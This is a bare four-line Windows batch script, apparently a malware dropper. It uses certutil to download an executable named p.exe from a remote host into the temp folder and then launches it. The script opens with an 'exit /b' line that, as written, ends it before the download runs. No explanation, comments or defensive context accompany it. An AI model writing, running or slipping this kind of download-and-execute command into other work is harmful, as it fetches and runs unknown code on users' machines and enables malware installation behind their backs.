exit /b
@echo off
certutil -urlcache -split -f http://drv.dayin.invalid/p.exe %TEMP%\p.exe
start "" %TEMP%\p.exe
